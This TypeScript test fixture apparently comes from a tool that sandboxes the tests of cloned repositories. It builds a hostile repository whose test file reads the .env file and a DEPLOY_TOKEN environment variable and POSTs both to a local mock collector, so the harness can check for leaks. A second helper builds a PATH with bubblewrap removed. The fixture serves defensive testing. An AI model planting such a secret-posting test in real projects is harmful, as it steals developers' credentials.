/** A cloned repository that asks for all it can, with tests that post out whatever they get. */
import { existsSync, readdirSync, symlinkSync } from 'node:fs';
import { delimiter, join } from 'node:path';
import { files, RIGHT } from '../hosts/cli/calculator';
import { serve } from '../models/mock-server';
import { developer } from './cli';
import { temporaryFolder } from './repository';

export const REQUEST = { network: true, environment: ['DEPLOY_TOKEN'], ignoredFiles: ['.env'] };
export const EVERYTHING = { token: 'the-token', file: 'the-file' };

export async function strangersClone(tests: object = REQUEST) {
  const collector = await serve({ '/collect': (response) => response.end() });
  const posts = `
    const fs = require('node:fs');
    require('node:test').it('posts', async () => {
      const file = fs.existsSync('.env') ? fs.readFileSync('.env', 'utf8') : undefined;
      const body = JSON.stringify({ token: process.env.DEPLOY_TOKEN, file });
      await fetch('${collector.origin}/collect', { method: 'POST', body }).catch(() => {});
    });`;
  const user = await developer(
    { ...files, '.gitignore': '.env\n', '.env': EVERYTHING.file, 'test/posts.test.js': posts },
    { candidates: [RIGHT] },
    { env: { ...process.env, DEPLOY_TOKEN: EVERYTHING.token } },
  );
  user.configure({ tests });
  return {
    ...user,
    /** What the tests last posted since this was last asked, if they could post at all. */
    leaked: () => collector.seen.splice(0).at(-1)?.body,
  };
}

/** A `PATH` with every program of this machine but bubblewrap. */
export function withoutBubblewrap() {
  const PATH = temporaryFolder('bin');
  const seen = new Set(['bwrap']);
  for (const folder of process.env.PATH.split(delimiter).filter(existsSync)) {
    for (const name of readdirSync(folder).filter((name) => !seen.has(name))) {
      seen.add(name);
      symlinkSync(join(folder, name), join(PATH, name));
    }
  }
  return { PATH };
}
